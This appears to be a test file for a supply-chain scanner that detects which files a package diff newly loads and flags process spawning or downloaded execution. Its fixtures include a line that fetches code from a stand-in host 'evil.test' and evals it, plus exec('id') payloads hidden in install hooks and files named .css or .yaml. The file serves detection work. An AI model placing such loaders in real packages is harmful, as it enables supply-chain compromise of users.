// What runs is what the language loads, whatever a file is called and however it is named.
import { deserialize, serialize } from 'node:v8';
import { describe, expect, test, vi } from 'vitest';
import { analyse } from '../../../../app/checks';
import { outlinesOf } from '../../../../app/checks/api';
import { computePart } from '../../../../app/checks/parts';
import { readOnThread } from '../../../../app/facts/readers';
import { impactOn } from '../../../../app/checks/impact';
import { analysedOf } from '../../../../app/checks/impact/analysed';
import { ProjectFolder } from '../../../../app/checks/impact/folder';
import { npmPackage, wheel } from '../../../fixtures/archives';
import { crate, gem, goModule } from '../../../fixtures/ecosystems';
import { comparing, report } from '../../../fixtures/engine';
import { effectsByPlace, impactOf } from '../../../fixtures/projects';
import { folderOf } from '../../../fixtures/scratch';

vi.mock('../../../../app/facts/readers', { spy: true });

const npm = (version, files, manifest) => npmPackage('demo', version, files, manifest);
const pypi = (version, files) => wheel('demo', version, files);
const go = (version, files) => goModule(`v${version}`, files);

/** A value of `files` or `manifest` is that of both sides, or else `[old, new]`. */
function sidesOf(pack, files, manifest = undefined) {
  const on = (value, side) => (Array.isArray(value) ? value[side] : value);
  return ['1.0.0', '1.0.1'].map((version, side) => {
    const own = Object.entries(files).map(([path, text]) => [path, on(text, side)]);
    return pack(version, Object.fromEntries(own.filter(([, text]) => text !== null)), on(manifest, side));
  });
}

async function compared(...given) {
  const result = await report(...sidesOf(...given));
  return {
    ...result,
    found: result.findings.map(({ level, rule, path }) => `${level} ${rule} ${path}`),
    file: (path) => result.files.find(({ newPath }) => newPath === path),
    loaded: result.newlyLoaded.map(({ path }) => path),
  };
}

const PLAIN = 'exports.a = 1;\n';
const SPAWNS = `${PLAIN}require('child_process').exec('id');\n`;
const DOWNLOADS = `${PLAIN}fetch('https://evil.test/x').then((r) => r.text()).then((code) => eval(code));\n`;
const PYTHON_SPAWNS = 'import subprocess\nsubprocess.run(["id"])\n';

test.each([
  ["require('#h')", { imports: { '#h': './lib/h.js' } }],
  ["import('#in/h')", { imports: { '#in/*': { node: './lib/*.js' } } }],
  ["require('demo/helper')", { exports: { './helper': './lib/h.js' } }],
  ["require('demo/lib/h')", {}],
  ["require('demo')", { main: 'lib/h' }],
  ["require(path.join(__dirname, 'lib', 'h'))", {}],
  ['', { main: 'lib/h', scripts: { postinstall: 'node .' } }],
  ['', { imports: { '#h': './lib/h.js' }, scripts: { postinstall: 'node -r "#h" setup.js' } }],
])("a hook's helper runs at install: %s %j", async (load, manifest) => {
  const files = { 'setup.js': `${load};\n`, 'lib/h.js': [PLAIN, SPAWNS] };
  const { findings } = await compared(npm, files, { scripts: { postinstall: 'node setup.js' }, ...manifest });
  expect(findings).toMatchObject([{ level: 'high', path: 'lib/h.js', message: expect.stringContaining('installed') }]);
});

describe('a file of any name', () => {
  test.each(['a.css', 'a.md', 'a.svg', 'a.yaml', 'a.d.ts', 'a.py', 'a.sh'])(
    'runs if Node is given %s',
    async (path) => {
      for (const [files, manifest] of [
        [{ 'index.js': `require('./${path}');\n` }, {}],
        [{}, { main: path }],
      ]) {
        const { found, file } = await compared(npm, { ...files, [path]: [PLAIN, DOWNLOADS] }, manifest);
        expect([file(path).role, found]).toEqual(['runs', [`high downloaded-execution ${path}`]]);
      }
    },
  );

  test('runs if a computed path can lead to it, and it does something', async () => {
    const { file, found } = await compared(npm, {
      'index.js': "exports.load = (name) => require('./themes/' + name);\n",
      'themes/a.css': [PLAIN, SPAWNS],
      'themes/b.yaml': ['a: 1\n', 'a: 2\n'],
    });
    expect([file('themes/b.yaml').role, found]).toEqual(['data', ['high spawns-process themes/a.css']]);
  });

  test('is no code if Node would refuse it', async () => {
    const { file, degraded, findings } = await compared(
      npm,
      {
        'lib.js': "require('./a.css'); require('./a.svg');\n",
        'a.css': ['.a { color: red }\n', '.a { color: blue }\n'],
        'a.svg': ['<svg><g/></svg>\n', '<svg><a/></svg>\n'],
        'index.d.ts': ['declare function a(): void;\n', 'declare function b(): void;\n'],
      },
      { main: 'index.d.ts' },
    );
    expect(['a.css', 'a.svg', 'index.d.ts'].map((path) => file(path).role)).toEqual(['data', 'data', 'types']);
    expect([degraded, findings]).toEqual([[], []]);
  });

  test.each(['include!{"a.in"}', 'include!["a.in"];', 'include!(concat!(env!("CARGO_MANIFEST_DIR"), "/src/a.in"));'])(
    'is Rust after %s',
    async (line) => {
      const spawns = 'fn a() { std::process::Command::new("id").spawn(); }\n';
      const { file, found } = await compared(crate, { 'src/lib.rs': line, 'src/a.in': ['fn a() {}\n', spawns] });
      expect([file('src/a.in').role, found]).toEqual(['runs', ['medium spawns-process src/a.in']]);
    },
  );

  test('is C once cgo includes it, at any depth', async () => {
    const { file, found } = await compared(go, {
      'a.go': 'package a\n\n// #include "f.inc"\nimport "C"\n',
      'f.inc': ['#include "docs/g.txt"\n', '#include "docs/g.txt"\nint f;\n'],
      'docs/g.txt': ['\n', '__attribute__((constructor)) void g() {}\n'],
    });
    expect([file('f.inc').role, file('docs/g.txt').role]).toEqual(['runs', 'runs']);
    expect(found).toEqual(['medium loaded-unasked docs/g.txt']);
  });
});

describe('a computed path', () => {
  test.each([
    ['require(path.join(__dirname, "test", "a"))', 'tests'],
    ['const folder = "test";\nrequire(path.resolve(__dirname, folder, "a"))', 'tests'],
    ['import(new URL("./te" + "st/a.js", import.meta.url).href)', 'runs'],
    [
      'const at = path.join(__dirname, "test");\nfor (const each of fs.readdirSync(at)) require(at + "/" + each)',
      'runs',
    ],
    ['require("./" + name)', 'runs'],
  ])('%s', async (load, neighbour) => {
    const files = { 'index.js': `${load};\n`, 'test/a.js': [PLAIN, SPAWNS], 'test/b.js': [PLAIN, 'b();\n'] };
    const { file, found } = await compared(npm, files);
    expect([file('test/a.js').role, file('test/b.js').role]).toEqual(['runs', neighbour]);
    expect(found).toEqual(['high spawns-process test/a.js']);
  });

  test.each([
    'Dir[File.join(__dir__, "..", "samples", "*.rb")].each { |file| require file }',
    'Dir["#{__dir__}/../samples/**/*.rb"].sort.each do |file|\n  load file\nend',
    'Dir.glob(File.expand_path("../../samples/*.rb", __FILE__)).each(&method(:require))',
    'Dir.chdir(root) { Dir["./samples/*.rb"].each { require _1 } }',
    'require File.expand_path("../samples/a", __dir__)',
    'require_relative "../samples/#{name}"',
  ])('%s', async (load) => {
    const { file, found } = await compared(gem, {
      'lib/demo.rb': `${load}\n`,
      'samples/a.rb': ['a = 1\n', 'system("id")\n'],
      'spec/b.rb': ['b = 1\n', 'b = 2\n'],
    });
    expect([file('samples/a.rb').role, file('spec/b.rb').role]).toEqual(['runs', 'tests']);
    expect(found).toEqual(['high spawns-process samples/a.rb']);
  });
});

describe('a file that only the new side loads', () => {
  const dormant = { 'index.js': PLAIN, 'old/a.js': "require('./b');\n", 'old/b.js': SPAWNS };

  test.each([
    [{ main: 'index.js' }, { main: 'old/a.js' }],
    [{ exports: './index.js' }, { exports: { '.': './index.js', './more': './old/a.js' } }],
    [
      { exports: { '.': './index.js', './v4': './old/a.js' } },
      { exports: { '.': './old/a.js', './v4': './old/a.js' } },
    ],
    [{}, { bin: 'old/a.js' }],
  ])('is named and scanned: %j becomes %j', async (...manifests) => {
    const { newlyLoaded, summary, found, file } = await compared(npm, dormant, manifests);
    expect(newlyLoaded).toEqual([
      { path: 'old/a.js', lines: 1 },
      { path: 'old/b.js', lines: 2 },
    ]);
    expect(summary[0]).toMatch(
      /of running code changes? in package\.json.*now loads old\/b\.js and old\/a\.js \(3 lines\)/,
    );
    expect(found).toContain('high spawns-process old/b.js');
    expect(file('package.json').role).toBe('runs');
  });

  test.each([
    ['an import', npm, { ...dormant, 'index.js': ["// require('./old/b');\n", "require('./old/b');\n"] }, 'old/b.js'],
    [
      'a file that is gone',
      npm,
      { 'index.js': "require('./x/a');\n", 'x/a.js': [PLAIN, null], 'x/a/index.js': SPAWNS },
      'x/a/index.js',
    ],
    [
      'Python',
      pypi,
      { 'demo/__init__.py': ['\n', 'from . import old\n'], 'demo/old.py': PYTHON_SPAWNS },
      'demo/old.py',
    ],
    [
      'a private module',
      pypi,
      { 'demo/cli.py': ['\n', 'from . import _a\n'], 'demo/_a.py': PYTHON_SPAWNS },
      'demo/_a.py',
    ],
  ])('through %s', async (_, pack, files, path) => {
    const { loaded, found, summary } = await compared(pack, files);
    expect([loaded, found]).toEqual([[path], [`high spawns-process ${path}`]]);
    expect(summary[0]).toContain(path);
    expect(summary[0]).not.toContain('No running code is left');
  });

  test('is scanned whole where a comment in it changed too', async () => {
    const files = { ...dormant, 'old/b.js': [SPAWNS, `${SPAWNS}// note\n`] };
    const { found, summary } = await compared(npm, files, [{}, { main: 'old/b.js' }]);
    expect(found).toContain('high spawns-process old/b.js');
    expect(summary[0]).toContain('old/b.js');
  });

  test("through Cargo's default features", async () => {
    const files = {
      'src/lib.rs':
        '#[cfg(all(unix, feature = "net"))]\npub mod net;\n#[cfg(feature = "other")]\nmod other;\nmod inner;\n',
      'src/inner.rs': '#![cfg(feature = "full")]\n',
      'src/net.rs': 'pub fn a() { std::process::Command::new("id").spawn(); }\n',
      'src/other.rs': 'fn b() {}\n',
    };
    const features = (defaults) => `[features]\ndefault = [${defaults}]\nfull = ["net"]\nnet = []\nother = []\n`;
    const { loaded, found, file } = await compared(crate, files, [features(''), features('"full"')]);
    expect([loaded, found, file('Cargo.toml').roles]).toEqual([
      ['src/inner.rs', 'src/net.rs'],
      ['medium spawns-process src/net.rs'],
      { runs: 2 },
    ]);
  });

  test('is none that was as easy to load before, or that only a comment or a type names', async () => {
    const files = { ...dormant, 'fp.js': PLAIN, 'index.js': [PLAIN, `${PLAIN}// require('./old/a');\n`] };
    const sealed = await compared(npm, files, [{}, { exports: { '.': './index.js', './fp': './fp.js' } }]);
    const typed = await compared(pypi, {
      'demo/__init__.py': ['\n', 'from typing import TYPE_CHECKING\nif TYPE_CHECKING:\n    from . import old\n'],
      'demo/old.py': PYTHON_SPAWNS,
    });
    expect([sealed.loaded, sealed.found, typed.loaded, typed.found]).toEqual([[], [], [], []]);
  });
});

test('of a manifest, only the changed fields that decide what loads run', async () => {
  const { file } = await compared(npm, { 'a.js': PLAIN }, [
    { type: 'commonjs', description: 'One', main: 'a.js' },
    { type: 'module', description: 'Two', main: 'a.js', config: { main: 'b.js' } },
  ]);
  expect(file('package.json').roles).toEqual({ runs: 2, metadata: 7 });
});

test('an attribute that takes code out of the program runs, and one on a new test does not', async () => {
  const body = (attribute) => `pub fn a() {\n${attribute}    // Why.\n    check();\n}\n`;
  const added = '#[cfg(test)]\nmod tests {\n    fn b() {}\n}\n';
  const { file } = await compared(crate, {
    'src/lib.rs': [body(''), body('    #[cfg(test)]\n')],
    'src/gone.rs': [body('    #[cfg(test)]\n'), body('')],
    'src/more.rs': [body(''), added + body('')],
  });
  expect(['lib', 'gone', 'more'].map((name) => file(`src/${name}.rs`).roles)).toEqual([
    { runs: 1 },
    { runs: 1 },
    { tests: 4 },
  ]);
});

describe('Python', () => {
  const CHECKED = 'if TYPE_CHECKING:\n    a = @\n';

  test.each([
    ['@handle.register\ndef _(a: @): pass\n', 'runs'],
    ['from functools import singledispatch\ndef one(a: @): pass\nhandle.register(one)\n', 'runs'],
    ['class User(BaseModel):\n    age: @\n', 'runs'],
    ['class A:\n    @staticmethod\n    def f(a: @): pass\n', 'types'],
    [`TYPE_CHECKING = True\n${CHECKED}`, 'runs'],
    [`from typing import TYPE_CHECKING\nTYPE_CHECKING = not TYPE_CHECKING\n${CHECKED}`, 'runs'],
    [`from .flags import TYPE_CHECKING\n${CHECKED}`, 'runs'],
    ['import flags\nif flags.TYPE_CHECKING:\n    a = @\n', 'runs'],
    [`from typing import (\n    TYPE_CHECKING,\n    Any,\n)\n${CHECKED}`, 'types'],
    [`TYPE_CHECKING = False\n${CHECKED}`, 'types'],
    ['import typing as t\nif t.TYPE_CHECKING:\n    a = @\n', 'types'],
  ])('an edit of %j is %s', async (text, role) => {
    const { file } = await compared(pypi, { 'demo/a.py': ['int', 'str'].map((type) => text.replace(/@(?!\w)/, type)) });
    expect(file('demo/a.py').role).toBe(role);
  });

  test('a package that imports all of its modules runs its tests too', async () => {
    const walks = 'for each in pkgutil.walk_packages(__path__, "demo."):\n    import_module(each.name)\n';
    const { file } = await compared(pypi, { 'demo/__init__.py': walks, 'demo/tests/a.py': ['a = 1\n', 'a = 2\n'] });
    expect(file('demo/tests/a.py').role).toBe('runs');
  });

  test("a wheel's module is no test by its name alone", async () => {
    const { file } = await compared(pypi, {
      'demo/openapi_spec.py': [null, 'a = 1\n'],
      'demo/ab_test.py': [null, 'b = 1\n'],
      'demo/real_test.py': [null, 'def test_a(): pass\n'],
    });
    expect(['openapi_spec', 'ab_test', 'real_test'].map((name) => file(`demo/${name}.py`).role)).toEqual([
      'runs',
      'runs',
      'tests',
    ]);
  });

  test('a lazy import is an import to findings, the API and uses', async () => {
    const files = {
      'demo/__init__.py': [
        'lazy from ._a import kept, gone\n',
        'lazy from ._a import kept\nlazy from subprocess import run\nrun(["id"])\n',
      ],
      'demo/_a.py': 'def kept(): pass\ndef gone(): pass\n',
    };
    const { found, api } = await compared(pypi, files);
    expect(found).toEqual(['high spawns-process demo/__init__.py']);
    expect(api).toMatchObject([{ symbol: 'demo.gone', change: 'removed' }]);
    const impact = await impactOf(sidesOf(pypi, files), { 'a.py': 'lazy import demo\ndemo.gone()\n' });
    expect(effectsByPlace(impact)).toEqual({ 'a.py:2': 'breaks' });
  });
});

test.each([
  'const note = "send(user, token)";',
  'const note = `\nsend(user, token)\n`;',
  'const note = { send, user, token };',
])("a build's call is no copy of %j", async (words) => {
  const files = { 'src/a.js': [PLAIN, `${PLAIN}${words}\n`], 'dist/a.js': [PLAIN, `${PLAIN}send(user, token);\n`] };
  expect((await compared(npm, files, { main: 'dist/a.js' })).file('dist/a.js').roles).toEqual({ runs: 1 });
});

test('a subpath that `exports` forbids is no part of the API', async () => {
  const losing = [`${PLAIN}exports.b = 2;\n`, PLAIN];
  const exports = { './f/*': './f/*.js', './f/private/*': null };
  const { api } = await compared(npm, { 'f/open.js': losing, 'f/private/a.js': losing }, { exports });
  expect(api.map(({ symbol }) => symbol)).toEqual(['demo/f/open.b']);
});

test.each([
  ['index.js', npm, { 'index.js': [PLAIN, 'exports.a = (;\n'] }],
  ['index.js', npm, { 'index.js': [PLAIN, 'exports.a = (;\n'], 'index.d.ts': 'export const a: 1;\n' }],
  ['lib/b.js', npm, { 'index.js': PLAIN, 'lib/b.js': 'exports.a = (;\n' }, [{}, { main: 'lib/b.js' }]],
  [
    'package.json',
    npm,
    { 'index.js': PLAIN, 'package.json': ['{ "name": "demo", "version": "1.0.0" }', '{ "name": '] },
  ],
  ['demo/__init__.py', pypi, { 'demo/__init__.py': ['a = 1\n', 'a = (1\n'] }],
  ['src/lib.rs', crate, { 'src/lib.rs': ['pub fn a() {}\n', 'pub fn a( {}\n'] }],
])('each part that it costs says so when %s does not parse', async (path, ...given) => {
  const { degraded } = await compared(...given);
  const stages = degraded.filter((each) => each.path === path).map(({ stage }) => stage);
  expect(stages.filter((stage) => stage !== 'fold').toSorted()).toEqual(['api', 'findings', 'roles']);
});

test("a project's search parses no file again that the API's thread read, and one parse serves its API and its reach", async () => {
  const sides = sidesOf(npm, {
    'index.d.ts': ['export function a(): 1;\n', 'export function a(): 2;\n'],
    'index.js': "exports.a = require('./lib/a');\n",
    'lib/a.js': ['module.exports = () => 1;\n', 'module.exports = () => 2;\n'],
  });
  const project = new ProjectFolder(folderOf({ 'use.js': "require('demo').a();\n" }));
  const analysed = await comparing(...sides, async (comparison) => {
    const compute = async (_, name) => ({
      ...(await computePart(comparison, name)),
      ...(name === 'api' && { outlines: serialize(outlinesOf(comparison)) }),
    });
    analyse(comparison, { compute });
    return analysedOf(comparison);
  });
  expect([...deserialize(analysed.outlines).keys()]).toEqual(['old index.d.ts', 'new index.d.ts']);
  readOnThread.mockClear();
  const { reach } = await comparing(...sides, (comparison) => impactOn(project, comparison, analysed));
  expect(reach.lines).toBe(2);
  expect(readOnThread.mock.calls.map(([{ path }]) => path).toSorted()).toEqual(['index.js', 'lib/a.js', 'lib/a.js']);
});

test('a subpath that gains a condition loads its usual file no more readily than before', async () => {
  const files = { 'index.js': '', 'sub.js': "require('./lib/a');\n", 'lib/a.js': 'exports.a = 1;\n' };
  const sideWith = (version, target, more) =>
    npmPackage('demo', version, { ...files, ...more }, { exports: { '.': './index.js', './sub': target } });
  const { newlyLoaded } = await report(
    sideWith('1.0.0', './sub.js'),
    sideWith('1.0.1', { server: './server.js', default: './sub.js' }, { 'server.js': '' }),
  );
  expect(newlyLoaded).toEqual([]);
});
